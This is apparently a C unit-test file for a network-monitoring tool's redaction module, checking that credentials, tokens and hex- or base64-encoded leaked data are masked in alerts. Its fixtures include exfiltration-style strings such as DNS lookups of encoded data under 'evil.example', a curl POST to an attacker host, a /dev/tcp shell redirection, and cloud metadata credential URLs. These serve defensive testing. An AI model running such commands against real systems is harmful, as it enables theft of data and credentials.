#include <setjmp.h>
#include <stdarg.h>
#include <stddef.h>
#include <stdint.h>

#include <cmocka.h>
#include <stdio.h>
#include <stdlib.h>
#include <sys/stat.h>
#include <unistd.h>

#include "output/redact/redact.h"
#include "output/redact/redact_key.h"

#define HEX "64625f70617373776f72643d33663961"

struct example {
	enum field_privacy privacy;
	const char *value;
	const char *want; /* with # for each marker; NULL if nothing changes */
};

static struct buffer redacted(struct hash_key key, struct bytes value, enum field_privacy privacy,
                              unsigned flags)
{
	struct buffer out = { 0 };
	struct redactor *r;

	assert_int_equal(redact_open(&r, key), 0);
	redact_value(r, value, privacy, flags, &out);
	redact_close(r);
	return out;
}

static void assert_redacted(struct bytes text, const char *want)
{
	struct buffer got = { 0 };

	while (text.len) {
		size_t at = bytes_search(text, BYTES("[redacted:"));

		buffer_add(&got, bytes_first(text, at));
		buffer_add_text(&got, at < text.len ? "#" : "");
		text = bytes_after(text, at);
		bytes_split(&text, ']');
	}
	assert_string_equal(buffer_text(&got), want);
	buffer_free(&got);
}

/* Each is also tried cut at every length, in a block of just that size for the sanitizer. */
static void check(const struct example *examples, size_t count, unsigned flags)
{
	for (const struct example *x = examples; x < examples + count; x++) {
		for (size_t len = 1, whole = strlen(x->value); len <= whole; len++) {
			uint8_t *cut = malloc(len);

			assert_non_null(cut);
			memcpy(cut, x->value, len);
			struct buffer out = redacted((struct hash_key){ 1, 2 },
			                             bytes_make(cut, len), x->privacy, flags);
			if (len == whole)
				assert_redacted(buffer_bytes(&out), x->want ? x->want : x->value);
			buffer_free(&out);
			free(cut);
		}
	}
}

static void encoded_values_are_withheld(void **state)
{
	static const struct example examples[] = {
		{ PRIVACY_URL, "/stolen_hex?data=" HEX, "/stolen_hex?data=#" },
		{ PRIVACY_URL, "/v1/" HEX "/done", "/v1/#/done" },
		{ PRIVACY_URL, "/p/6462/5f70/6173/7377/6f72/643d.gif", "/p/#.gif" },
		{ PRIVACY_URL, "/x/ZGJfcG/Fzc3dv/cmQ9M2/Y5YTFj/Nzctaw", "/x/#" },
		{ PRIVACY_URL, "http://" HEX ".c2.example:80/a", "http://#.c2.example:80/a" },
		{ PRIVACY_QUERY, "i=24&d=" HEX, "i=24&d=#" },
		{ PRIVACY_QUERY, "d=ZGJfcGFzc3dvcmQ9M2Y5YQ%3D%3D&n=1", "d=#&n=1" },
		{ PRIVACY_QUERY, "d=q83vEjRW-_9xYz2Kp_Lm0-QwZt7B", "d=#" },
		{ PRIVACY_QUERY, "d=aHVudGVyMg==", "d=#" },
		{ PRIVACY_QUERY, "d=%68%75%6e%74%65%72&n=1", "d=#&n=1" },
		{ PRIVACY_QUERY, "d=%2568%2575%256e%2574", "d=#" },
		{ PRIVACY_QUERY, "a=64625f70&b=61737377&c=6f72643d&v=2", "a=#&b=#&c=#&v=2" },
		{ PRIVACY_HOST, "64.62.5f.70.61.73.73.77.6f.72.64.3d.cafe.de", "#.cafe.de" },
		{ PRIVACY_HOST, "mrrf64dbonzx.o33smq6tgzrz.evil.co.uk", "#.evil.co.uk" },
		{ PRIVACY_FREE, "curl/8.1 (" HEX ")", "curl/8.1 (#)" },
		{ PRIVACY_COMMAND, "dig " HEX ".evil.example", "dig #.evil.example" },
		{ PRIVACY_COMMAND, "printf \\x64\\x62\\x5f\\x70\\x61\\x73\\x73\\x77\\x6f\\x72",
		  "printf \\#" },
	};

	(void)state;
	check(examples, COUNT_OF(examples), 0);
}

static void credentials_are_withheld(void **state)
{
	static const struct example examples[] = {
		{ PRIVACY_URL, "/api/kernels?token=abc&x=1", "/api/kernels?token=#&x=1" },
		{ PRIVACY_URL, "http://bob:pw@host/a", "http://bob:#@host/a" },
		{ PRIVACY_QUERY, "password=a%26b+c&x=1", "password=#&x=1" },
		{ PRIVACY_QUERY, "u=ftp%3A%2F%2Fbob%3Apw%40host", "u=ftp%3A%2F%2F#%40host" },
		{ PRIVACY_QUERY, "j=%7B%22apiKey%22%3A+%22plain%22%7D", "j=%7B%22apiKey%22%3A#" },
		{ PRIVACY_HEADER, "Authorization: Basic abc", "Authorization: #" },
		{ PRIVACY_HEADER, "X-Api-Key: two words", "X-Api-Key: #" },
		{ PRIVACY_SECRET, "a=b", "#" },
		{ PRIVACY_COMMAND, "app --password hunter2 -v", "app --password # -v" },
		{ PRIVACY_COMMAND, "env OPENAI_API_KEY=abc app", "env OPENAI_API_KEY=# app" },
		{ PRIVACY_COMMAND, "sh -c PGPASSWORD='a b' psql", "sh -c PGPASSWORD='#' psql" },
		{ PRIVACY_COMMAND, "curl -H Authorization: Bearer abc x",
		  "curl -H Authorization: Bearer # x" },
		{ PRIVACY_COMMAND, "curl -H Cookie: a=1; b=2 x", "curl -H Cookie: # x" },
		{ PRIVACY_COMMAND, "curl -sSu bob:pw http://h/?key=k&n=1",
		  "curl -sSu bob:# http://h/?key=#&n=1" },
		{ PRIVACY_COMMAND, "curl -d {\"password\": \"a b\"}",
		  "curl -d {\"password\": \"#\"}" },
		{ PRIVACY_COMMAND, "/usr/bin/mysql -ppw db", "/usr/bin/mysql -p# db" },
		{ PRIVACY_COMMAND, "redis-cli -a pw ping", "redis-cli -a # ping" },
		{ PRIVACY_COMMAND, "app -o redis://:p/w@host:1", "app -o redis://:#@host:1" },
		{ PRIVACY_COMMAND, "curl -u 123456:hunter2pw h", "curl -u 123456:# h" },
		{ PRIVACY_COMMAND, "curl -u 1234:5678 h", "curl -u 1234:# h" },
		{ PRIVACY_COMMAND, "http -u 1234:pw h", "http -u 1234:# h" },
		{ PRIVACY_COMMAND, "smbclient -U bob%20ter2 //h", "smbclient -U bob# //h" },
		{ PRIVACY_COMMAND, "psql postgres://bob:hun'ter2@db/x",
		  "psql postgres://bob:#@db/x" },
		{ PRIVACY_COMMAND, "psql 'postgres://bob:12'ab@db/x' -l",
		  "psql 'postgres://bob:#@db/x' -l" },
		{ PRIVACY_COMMAND, "psql postgres://bob:1234#hunter@db/x",
		  "psql postgres://bob:#@db/x" },
		{ PRIVACY_COMMAND, "psql postgres://bob:12?a@b#c@db/x",
		  "psql postgres://bob:#@db/x" },
		{ PRIVACY_COMMAND, "app root:hunter2@tcp(db:3306)/x", "app root:#@tcp(db:3306)/x" },
		{ PRIVACY_COMMAND, "app --dsn=bob:p@s:s@host/x", "app --dsn=bob:#@host/x" },
		{ PRIVACY_COMMAND, "git clone bob:hunter2@host/x", "git clone bob:#@host/x" },
		{ PRIVACY_COMMAND, "app {\"dsn\":\"bob:a/b@host\"}",
		  "app {\"dsn\":\"bob:#@host\"}" },
		{ PRIVACY_COMMAND, "app DBPASS=a MYSQLPWD=b PASSWORD2=c",
		  "app DBPASS=# MYSQLPWD=# PASSWORD2=#" },
		{ PRIVACY_COMMAND, "python3 -c f(password=b'a b')", "python3 -c f(password=b'#')" },
		{ PRIVACY_COMMAND, "curl -H Authorization: Digest hunter2 h",
		  "curl -H Authorization: Digest # h" },
		{ PRIVACY_COMMAND, "curl -H 'Authorization: Splunk abc' h",
		  "curl -H 'Authorization: #' h" },
		{ PRIVACY_COMMAND, "curl -H Authorization: abc http://h/",
		  "curl -H Authorization: # http://h/" },
		{ PRIVACY_COMMAND, "curl -H Authorization: Digest realm=\"a b\", nc=1, qop=auth h",
		  "curl -H Authorization: Digest # h" },
		{ PRIVACY_COMMAND, "echo AKIAIOSFODNN7EXAMPLE sk-proj-test1test2test", "echo # #" },
	};

	(void)state;
	check(examples, COUNT_OF(examples), 0);
}

static void ordinary_text_stays(void **state)
{
	static const struct example examples[] = {
		{ PRIVACY_URL, "/latest/meta-data/iam/security-credentials/agent-role", NULL },
		{ PRIVACY_URL, "/computeMetadata/v1/instance/service-accounts/default/token",
		  NULL },
		{ PRIVACY_URL, "http://[fd00:ec2::254]/latest/api/token", NULL },
		{ PRIVACY_URL, "/2026/01/02/report-20260102T030405.html?page=2&max_tokens=50",
		  NULL },
		{ PRIVACY_URL, "/wiki/%E6%9D%B1%E4%BA%AC%E9%83%BD?q=how+to+write+a+rule", NULL },
		{ PRIVACY_URL, "api.openai.com:443", NULL },
		{ PRIVACY_QUERY, "url=http%3A%2F%2F169.254.169.254%2Flatest%2Fuser-data", NULL },
		{ PRIVACY_QUERY, "Action=GetCallerIdentity&Version=2011-06-15", NULL },
		{ PRIVACY_HOST, "ec2-54-12-34-56.compute-1.amazonaws.com", NULL },
		{ PRIVACY_HOST, "254.169.254.169.in-addr.arpa", NULL },
		{ PRIVACY_FREE, "2001:db8:85a3:1234:5678:8a2e:370:7334", NULL },
		{ PRIVACY_FREE, "Mozilla/5.0 (X11; Linux x86_64) AppleWebKit/537.36 (KHTML)",
		  NULL },
		{ PRIVACY_COMMAND, "bash -c echo $$ $0; exec 3<>/dev/tcp/127.0.0.1/45678 client-17",
		  NULL },
		{ PRIVACY_COMMAND, "python3.11 -u -m smolagents.cli --token-file /run/t", NULL },
		{ PRIVACY_COMMAND, "docker run -u 1000:1000 -p 80:80 -e PWD=/srv app", NULL },
		{ PRIVACY_COMMAND, "env no_proxy=127.0.0.1,169.254.169.254,192.168.100.200 app",
		  NULL },
		{ PRIVACY_COMMAND, "scp -P 22 bob@host:/srv/a@2x.png host:/b@c", NULL },
		{ PRIVACY_COMMAND, "pip install git@github.com:org/repo@v1", NULL },
		{ PRIVACY_COMMAND, "docker pull alpine:3.19@sha256:abc", NULL },
		{ PRIVACY_COMMAND, "open mailto:bob@example.com", NULL },
		{ PRIVACY_COMMAND, "app {\"at\":\"12:00\",\"to\":\"bob@example.com\"}", NULL },
		{ PRIVACY_COMMAND, "app [\"http://host:80\",\"bob@example.com\"]", NULL },
		{ PRIVACY_COMMAND, "curl http://host:80/@bob http://host:80?to=a@b", NULL },
		{ PRIVACY_COMMAND, "env OLDPWD=/srv GIT_ASKPASS=/bin/ask bypass=1 key1=a", NULL },
		{ PRIVACY_URL, "/thumb/f/fa/Wikiquote-logo.svg/35px-Wikiquote-logo.svg.png", NULL },
		{ PRIVACY_PUBLIC, HEX, NULL },
	};

	(void)state;
	check(examples, COUNT_OF(examples), 0);
}

static void a_leak_withholds_all_that_was_chosen(void **state)
{
	static const struct example examples[] = {
		{ PRIVACY_URL, "http://open.sesame.evil.example:81/plain/words?and=more",
		  "http://#.evil.example:81/#?#" },
		{ PRIVACY_URL, "http://[2001:db8::1]:81/", NULL },
		{ PRIVACY_HOST, "10.1.2.3", NULL },
		{ PRIVACY_HEADER, "X-Note: open sesame", "#" },
		{ PRIVACY_FREE, "open sesame", "#" },
		{ PRIVACY_COMMAND, "curl -d open sesame http://evil.example/in",
		  "curl -d # http://evil.example/#" },
	};

	(void)state;
	check(examples, COUNT_OF(examples), LEAK_ANYWHERE);
}

static void the_marker_depends_on_value_and_key_alone(void **state)
{
	const struct hash_key key = { 1, 2 }, other = { 3, 4 };
	struct buffer all[] = {
		redacted(key, BYTES(HEX), PRIVACY_SECRET, 0),
		redacted(key, BYTES("/c?data=" HEX), PRIVACY_URL, 0),
		redacted(key, BYTES(HEX ".evil.example"), PRIVACY_HOST, 0),
		redacted(other, BYTES(HEX), PRIVACY_SECRET, 0),
		redacted(key, BYTES("74625f70617373776f72643d33663961"), PRIVACY_SECRET, 0),
	};

	(void)state;
	assert_true(bytes_starts(buffer_bytes(&all[0]), BYTES("[redacted:32:")));
	for (size_t i = COUNT_OF(all); i--;) {
		assert_int_equal(strstr(buffer_text(&all[i]), buffer_text(&all[0])) != NULL, i < 3);
		buffer_free(&all[i]);
	}
}

static void every_part_of_an_alert_is_covered(void **state)
{
	struct event e = { 0 }, earlier = { 0 };
	const struct alert_value match = { BYTES("q"), BYTES("data=" HEX), PRIVACY_QUERY };
	const struct alert_value group = { BYTES("h"), BYTES("open.evil.example"), PRIVACY_HOST };
	const struct alert_correlation c = {
		.group = &group, .group_count = 1, .events = &earlier, .event_count = 1
	};
	const struct alert alert = {
		.event = &e, .matches = &match, .match_count = 1, .correlation = &c
	};
	struct redactor *r;

	(void)state;
	event_set_text(&e, FIELD_URL_PATH, BYTES("/plain"));
	event_set_text(&e, FIELD_HTTP_COOKIE, BYTES("a=b"));
	event_set_list(&e, FIELD_DNS_ANSWERS, &BYTES(HEX), 1);
	event_set_text(&earlier, FIELD_URL_PATH, BYTES("/plain"));
	event_set_number(&earlier, FIELD_CARRIES_LEAK, LEAK_ANYWHERE);
	assert_int_equal(redact_open(&r, (struct hash_key){ 1, 2 }), 0);
	for (int round = 0; round < 2; round++) { /* the second finds remembered results */
		const struct alert *copy = redact_alert(r, &alert);

		assert_redacted(event_text(copy->event, FIELD_URL_PATH), "/plain");
		assert_false(event_has(copy->event, FIELD_HTTP_COOKIE));
		assert_redacted(copy->event->values[FIELD_DNS_ANSWERS].list.items[0], "#");
		assert_redacted(copy->matches[0].value, "data=#");
		assert_redacted(copy->correlation->group[0].value, "#.evil.example");
		assert_redacted(event_text(copy->correlation->events, FIELD_URL_PATH), "/#");
	}
	redact_close(r);
}

static void a_key_file_is_made_once_and_private(void **state)
{
	char folder[] = "/tmp/strayflow-key-XXXXXX", path[64];
	struct hash_key first, second;
	struct error error;
	struct stat info;

	(void)state;
	assert_non_null(mkdtemp(folder));
	snprintf(path, sizeof(path), "%s/key", folder);
	assert_int_equal(redact_load_key(&first, path, &error), 0);
	assert_int_equal(redact_load_key(&second, path, &error), 0);
	assert_memory_equal(&first, &second, sizeof(first));
	assert_int_equal(stat(path, &info), 0);
	assert_int_equal(info.st_mode & 0777, 0600);
	assert_int_equal(redact_load_key(&second, NULL, &error), 0);
	assert_memory_not_equal(&first, &second, sizeof(first));
	assert_int_equal(truncate(path, 7), 0);
	assert_int_equal(redact_load_key(&second, path, &error), -EIO);
	assert_int_equal(unlink(path), 0);
	assert_int_equal(rmdir(folder), 0);
}

int main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(encoded_values_are_withheld),
		cmocka_unit_test(credentials_are_withheld),
		cmocka_unit_test(ordinary_text_stays),
		cmocka_unit_test(a_leak_withholds_all_that_was_chosen),
		cmocka_unit_test(the_marker_depends_on_value_and_key_alone),
		cmocka_unit_test(every_part_of_an_alert_is_covered),
		cmocka_unit_test(a_key_file_is_made_once_and_private),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
